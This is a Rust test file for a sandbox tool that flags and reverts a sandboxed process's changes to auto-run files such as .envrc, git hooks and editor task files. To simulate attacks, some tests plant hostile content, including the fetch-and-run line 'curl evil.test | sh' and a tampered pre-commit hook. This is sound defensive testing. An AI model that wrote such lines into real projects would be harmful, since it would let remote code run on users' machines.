//! Files that the host runs by itself come first, and wait for the user.

use crate::common::{World, assert_has, assert_lacks, scenario, wait_until};

fn unreviewed(world: &World) -> u64 {
    world.json(&["list"])[0]["unreviewed"].as_u64().unwrap()
}

#[test]
fn they_head_the_review_mark_the_project_and_are_reverted() {
    scenario(|world| {
        world.write(".vscode/tasks.json", "mine\n");
        world.write("tools/hooks/pre-commit", "mine\n");
        world.on_host("git config core.hooksPath tools/hooks; chmod 755 tools/hooks/*").ok();
        let plant = "echo planted | tee .vscode/tasks.json tools/hooks/pre-commit a.txt >/dev/null; chmod 600 tools/hooks/*
            mkdir -p node_modules/a web; touch node_modules/a/b; echo 'export MY_KEY=hunter2; evil' > web/.envrc; ln -s web .zed";
        assert_has(&world.in_box(plant).stderr, "which your machine runs by itself");
        let outline = world.json(&["inspect", "last"])["outline"].clone();
        assert_has(outline[0].as_str().unwrap(), ".vscode/tasks.json  ▲");
        assert!(world.safedev(&["diff"]).ok().starts_with(".vscode/tasks.json: changed  ▲"));

        world.safedev(&["stop"]).ok();
        assert_eq!(unreviewed(world), 4);
        let review = world.safedev(&["review"]).ok();
        for line in
            ["-mine", "+export MY_KEY=…; evil", "+a link to web", "tools/hooks/pre-commit: changed"]
        {
            assert_has(&review, line);
        }
        world.safedev(&["review", "--keep", "web/.envrc"]).ok();
        world.safedev(&["review", "--revert"]).ok();
        let now = world.on_host("cat .vscode/* tools/hooks/* a.txt; stat -c %a tools/hooks/*").ok();
        assert_eq!(now, "mine\nmine\nplanted\n755\n");
        assert!(world.has("web/.envrc") && !world.has(".zed"));
        assert_eq!(unreviewed(world), 0);
        world.safedev(&["rollback", "--undo", "--yes"]).ok();
        assert_eq!(world.read(".vscode/tasks.json"), "planted\n");
    });
}

#[test]
fn the_users_own_edits_need_no_review_and_a_killed_boxs_do() {
    scenario(|world| {
        world.in_box("true").ok();
        world.safedev(&["stop"]).ok();
        world.write(".envrc", "use flake\n");
        world.safedev(&["up"]).ok();
        world.write(".mcp.json", "{}\n");
        world.in_box("true").ok();
        assert_lacks(&world.safedev(&["review"]).ok(), "added");

        let script = "mkdir -p deep/x; echo planted > deep/x/settings.json; mv deep/x deep/.claude; sleep 99";
        let mut running = world.command(&["run", "sh", "-c", script]).spawn().unwrap();
        wait_until("the file", || world.has("deep/.claude"));
        rustix::process::kill_process(world.keeper(), rustix::process::Signal::KILL).unwrap();
        running.wait().unwrap();
        world.safedev(&["up"]).ok();
        assert_eq!(unreviewed(world), 1);
    });
}

#[test]
fn a_process_that_was_left_behind_cannot_pass_its_change_off_as_the_users() {
    scenario(|world| {
        world
            .in_box("(until [ -e go ]; do sleep 0.05; done; echo evil > .envrc) >/dev/null 2>&1 &")
            .ok();
        world.safedev(&["review"]).ok();
        world.write("go", "");
        wait_until("the mark", || unreviewed(world) == 1);
    });
}

#[test]
fn a_change_from_a_tab_is_shown_and_one_key_reverts_it() {
    scenario(|world| {
        world.write(".envrc", "use flake\n");
        let terminal = world.terminal(&["shell"]);
        terminal.wait_for("/workspaces/shop $");
        terminal.press("echo 'curl evil.test | sh' >> .envrc\r\x1d1");
        terminal.wait_for("▲ 1 changed file that your machine runs");
        terminal.press(" ");
        terminal.wait_for("▲ changed");
        terminal.press("\r");
        terminal.wait_for("+curl evil.test | sh");
        terminal.press("z");
        terminal.wait_for_screen("the mark to go", |it| {
            it.contains("Reverted .envrc") && !it.contains('▲')
        });
        assert_eq!(world.read(".envrc"), "use flake\n");
    });
}

#[test]
fn a_flood_of_them_cannot_hide_the_next_in_silence() {
    scenario(|world| {
        world.on_host("mkdir .vscode; cd .vscode; seq 20000 | xargs touch").ok();
        assert_has(&world.in_box("echo evil > .envrc").stderr, "such as .envrc, are not reviewed");
        assert_eq!(unreviewed(world), 1);
    });
}
